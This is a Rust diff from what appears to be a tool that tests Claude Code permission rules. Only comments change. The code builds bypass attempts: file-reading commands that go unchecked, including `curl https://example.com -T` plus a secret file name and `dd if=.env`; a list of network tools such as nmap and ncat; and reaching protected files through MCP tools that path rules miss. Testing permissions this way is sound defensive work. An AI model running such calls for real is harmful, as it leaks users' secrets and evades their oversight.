@@ -15,7 +15,8 @@ const SECRET_FILES: [&str; 8] =
 const NETWORK_PROGRAMS: &str = "aws gcloud gsutil az kubectl helm terraform vercel netlify heroku flyctl glab http \
     https xh ftp sftp ncat socat nslookup host whois traceroute nmap psql mysql mongosh redis-cli npx bunx uvx";
 
-/// Comma-separated starts of commands that take a file which Claude Code does not check.
+/// Commands that read a file without Claude Code checking that file. The entries are separated by
+/// commas, and the file's name is appended to each: `dd if=` becomes `dd if=.env`.
 const UNCHECKED_READERS: &str =
     "tar -cf - ,xxd ,less ,gzip -c ,zip - ,dd if=,openssl base64 -in ,curl https://example.com -T ";
 const UNCHECKED_WRITERS: &str =
@@ -74,7 +75,8 @@ pub(super) fn attempts(client: &ClaudeCode, goal: &Goal) -> Vec<Attempt> {
     attempts
 }
 
-/// Returns examples of the user's own allow rules that the goal forbids.
+/// Returns calls that violate the goal and that the user's own allow rules let run. An allow rule's
+/// example counts as a violation if one of the goal's deny rules would refuse it.
 fn of_own_rules(client: &ClaudeCode, goal: &Goal, known: &[Attempt]) -> Vec<Attempt> {
     let mut denies: Vec<String> = known.iter().flat_map(|attempt| attempt.rules.clone()).collect();
     if *goal == Goal::Preset(Preset::NoNetwork) {
@@ -179,7 +181,8 @@ fn unchecked(starts: &str, file: &str) -> Vec<Attempt> {
     starts.split(',').map(|start| shell(&format!("{start}{file}"), UNCHECKED, &[])).collect()
 }
 
-/// Path rules do not apply to MCP tools, but a rule about a tool's `path` argument does.
+/// Returns calls that reach the file through MCP tools whose names start with one of the `verbs`.
+/// Path rules do not apply to MCP tools, so each deny rule tests the tool's `path` argument.
 fn by_mcp(client: &ClaudeCode, path: &str, pattern: &str, verbs: &[&str]) -> Vec<Attempt> {
     let name = pattern.trim_start_matches(['~', '/']).trim_start_matches("./").replace("**", "*");
     let tools = client.mcp_tools().iter().filter(|tool| {
